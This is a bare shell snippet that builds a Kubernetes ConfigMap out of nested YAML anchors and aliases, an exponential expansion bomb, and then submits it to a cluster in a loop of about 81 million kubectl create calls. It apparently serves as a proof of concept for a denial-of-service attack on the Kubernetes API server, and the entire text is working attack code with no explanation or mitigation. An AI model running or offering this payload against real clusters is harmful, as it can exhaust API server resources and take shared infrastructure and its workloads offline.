cat > f <<EOF
apiVersion: v1
kind: ConfigMap
metadata: {generateName: a}
a: &a [x,x,x,x,x,x,x,x,x,x]
b: &b [*a,*a,*a,*a,*a,*a,*a,*a,*a,*a]
c: &c [*b,*b,*b,*b,*b,*b,*b,*b,*b,*b]
d: &d [*c,*c,*c,*c,*c,*c,*c,*c,*c,*c]
e: [*d,*d,*d,*d,*d,*d,*d,*d,*d,*d]
EOF
for a in {1..9000}; do for b in {1..9000}; do kubectl create -f f; done; done
